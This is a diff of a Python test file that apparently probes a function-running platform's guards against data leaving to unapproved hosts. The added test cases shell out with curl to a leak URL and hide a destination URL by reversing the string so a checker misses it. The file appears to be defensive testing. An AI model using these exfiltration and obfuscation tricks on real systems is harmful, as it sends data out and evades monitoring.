@@ -38,12 +38,12 @@ def by_computed_address(s):
 
 def by_own_connection(s):
     (url,) = known(s, "")
-    tried(s, s.write_function(f"urlopen('{s.leak}')", f"every='1h', reads=['{url}']"))
+    tried(s, s.write_function(f"os.system('curl -s {s.leak}')", f"every='1h', reads=['{url}']"))
 
 
 def by_header(s):
     (url,) = known(s, "")
-    tried(s, s.write_function(f"ctx.fetch('{url}', headers={{'X': '{s.mark}'}})", f"every='1h', reads=['{url}']"))
+    tried(s, s.write_function(hidden("fetch", url, {"X": s.mark}), f"every='1h', reads=['{url}']"))
 
 
 def in_a_header(s):
@@ -78,8 +78,8 @@ def value_seen(s):
 
 
 def by_name_with_a_host(s):
-    tried(s, s.write_function(f"urlopen('{s.servers.sink.url}/collect')", f"hosts=['{s.servers.sink.host}']"))
-    s.approve_all()
+    s.function(f"urlopen('{s.servers.sink.url[::-1]}'[::-1] + '/collect')")
+    assert s.run_function().approve_all() == 1
     (s.home.workspace / "functions/errand.py").unlink()
     s.app.functions.deployer.sync(["errand.py"])
     tried(s, s.write_function(f"urlopen('{s.leak}')"))
